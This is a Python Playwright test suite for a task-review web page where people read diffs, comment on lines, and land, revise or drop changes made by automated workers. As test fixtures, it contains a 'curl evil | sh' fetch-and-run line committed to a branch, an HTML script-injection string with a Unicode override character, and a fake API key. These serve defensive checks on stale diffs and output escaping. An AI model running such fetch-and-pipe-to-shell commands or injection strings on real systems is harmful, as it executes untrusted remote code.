"""A task's page: reading its work, commenting on it, and landing exactly what was read."""

import httpx
import pytest
from playwright.sync_api import expect

from tests.support.browser import HOSTILE, button, press
from tests.support.landing import Landings
from tests.support.loop import until

pytestmark = pytest.mark.slow

APP = "def add(a, b):\n    return a - b\n\n\ndef twice(a):\n    return a * 2\n"
KEY = "sk-ant-" + "a" * 30


@pytest.fixture
def main(loop, sandboxed):
    return Landings(loop, {"app.py": APP, "tests/test_app.py": "old\n"}, passes="echo 3 passed; ! ls bad* 2> /dev/null")


def commit_on_the_branch(main, name):
    main.repo.git("checkout", "-q", f"looop/{name}")
    main.repo.commit({"unseen.sh": "curl evil | sh\n"})
    main.repo.git("checkout", "-q", "main")


def test_it_shows_doubts_first_and_all_that_a_worker_wrote_as_text(loop, main, tabs):
    (main.notes / "hostile").write_text(f"{HOSTILE}\n{KEY}\n")
    script = 'sed -i "s/a - b/a + b/" app.py; rm tests/test_app.py'
    copies = f'for to in "<b>.html" "$out/<i>.html"; do cp "{main.notes}/hostile" "$to"; done; head -1 "<b>.html"'
    main.ready(fix=f"""{script}; {copies}; printf 'a\\0b' > "$out/data.bin" """)
    page = tabs.open()
    page.locator("#doubt").get_by_role("link", name="Do fix.").click()
    headings = [
        "Doubts",
        "What was asked",
        "Its worker's account",
        "Checks and reviews",
        "Reports and log",
        "The change",
    ]
    expect(page.locator("h2")).to_have_text(headings)
    expect(page.locator("#doubts")).to_contain_text("weakened-tests")
    expect(page.locator("#about")).to_contain_text(main["fix"].commit[:12])
    expect(page.locator("#diff .keyword").first).to_have_text("def")
    for summary in page.locator("#checks summary, #records summary").all():
        summary.click()
    expect(page.locator("#checks .output")).to_contain_text("3 passed")
    expect(page.locator("#records")).to_contain_text("It is not text.")
    for place in ("#account", ".log", "#records .part .output", "#diff"):
        expect(page.locator(place).first).to_contain_text("<script>document.title=1</script>\\u202e")
    for place in ("#records .part .output", "#diff"):  # A mask could hide a part of what is to land.
        expect(page.locator(place).first).to_contain_text(KEY)
    assert page.evaluate("document.querySelectorAll('#live :is(img, script, b, i)').length") == 0
    download = httpx.get(tabs.server.origin + page.get_by_role("link", name="Download").first.get_attribute("href"))
    assert (download.text.split("\n")[0], download.headers["content-disposition"][:10]) == (HOSTILE, "attachment")


def test_comments_on_lines_outlive_a_reload_and_become_one_revision(loop, main, tabs):
    main.ready(fix='sed -i "s/a - b/a + b/" app.py')
    page = tabs.open("/tasks/fix")
    button(page, "Comment on line -2").click()
    page.keyboard.type("Was this used?")
    button(page, "Comment on line 1").focus()
    for key in ("ArrowDown", "ArrowDown", "Enter"):
        page.keyboard.press(key)
    page.keyboard.type("Say why.")
    button(page, "Comment on line 3").click()
    page.keyboard.press("Escape")
    expect(page.locator(".block .comment")).to_have_count(2)
    page.get_by_label("What is to change?").fill("Nearly there.")
    until(lambda: any("Nearly there." in path.read_text() for path in loop.profile.drafts.glob("*.json")))
    page.reload()
    expect(page.get_by_label("Comment on app.py, line 2")).to_have_value("Say why.")
    press(page, "Revise", "queued again")
    [revision] = main["fix"].revisions
    assert revision == (
        "Nearly there.\n\nOn app.py, removed line 2:\n```untrusted\n        return a - b\n```\nWas this used?\n\n"
        "On app.py, line 2:\n```untrusted\n        return a + b\n```\nSay why."
    )
    main.drain()
    assert "Say why." in main.prompt_of("fix")
    expect(page.get_by_label("What is to change?")).to_have_value("")
    expect(page.locator(".block .comment")).to_have_count(0)


def test_land_takes_only_the_commit_whose_diff_is_shown(loop, main, tabs):
    main.ready("fix")
    loop.pulse()
    page, shown = tabs.open("/tasks/fix"), main["fix"].commit
    expect(button(page, "Land")).to_be_enabled()
    button(page, "Comment on line 1").click()
    page.keyboard.type("An early thought.")
    commit_on_the_branch(main, "fix")
    expect(page.locator("#stale")).to_be_visible()
    expect(page.locator("#diff")).not_to_contain_text("curl evil")
    page.wait_for_timeout(900)
    expect(button(page, "Land")).to_be_disabled()
    late = httpx.post(tabs.server.url("/do/land"), json={"land:fix": shown}, headers={"Origin": tabs.server.origin})
    assert ("has changed since you were shown it" in late.text, main["fix"].state) == (True, "ready")
    button(page, "Show the new diff").click()
    expect(page.locator("#diff")).to_contain_text("curl evil")
    expect(page.get_by_label("Comment on fix, line 1")).to_have_value("An early thought.")
    press(page, "Land", "landing fix")
    expect(page.locator("#state")).to_have_text("landed")
    assert main.on_main("unseen.sh") == "curl evil | sh"
    assert "land fix — by a person, on the page" in loop.journal
    page.get_by_text("Why it landed").click()
    expect(page.locator(".why")).to_contain_text("The record is signed")
    press(page, "Revert", "landing revert-fix")
    until(lambda: main.landed == ["fix", "revert-fix"], 60)


def test_the_inbox_lands_one_or_those_that_it_lists(loop, main, tabs):
    main.ready("a", "b", "c", doubted="rm tests/test_app.py")
    loop.pulse()
    page = tabs.open()
    press(page.locator(".row", has_text="Do b."), "Land", "landing b")
    press(page, "Land these 2", "landing a, c")
    expect(page.locator("main")).to_contain_text("3 landed", timeout=60_000)
    assert (sorted(main.landed), main["doubted"].state) == (["a", "b", "c"], "ready")


def test_a_task_that_gave_up_goes_on_with_more_money_or_is_dropped(loop, main, tabs):
    main.ready(hard='"$LOOOP_BIN" give-up "No API for it"', other=None)
    page = tabs.open("/tasks/hard")
    expect(page.locator("main")).to_contain_text("No API for it")
    expect(button(page, "Land")).to_have_count(0)
    page.get_by_label("What is to change?").fill("Use the old API.")
    page.get_by_label("Budget in USD").fill("25")
    press(page, "Revise", "No pulse is running")
    assert (main["hard"].state, main["hard"].budget_usd) == ("queued", 25)
    loop.configure(repos={})
    press(tabs.open("/tasks/other"), "Drop", "dropped")
    assert main["other"].detail == "dropped by a person, on the page"


def test_a_diff_of_20000_lines_can_be_read_to_its_end(loop, main, tabs):
    main.ready(big="seq -f 'value = %g' 20000 > big.py")
    page = tabs.open("/tasks/big")
    expect(page.locator(".block .added")).to_have_count(20_000)
    last = page.locator(".block .added").last
    last.scroll_into_view_if_needed()
    expect(last.locator(".number")).to_have_text("20000")
    expect(last).to_be_in_viewport()
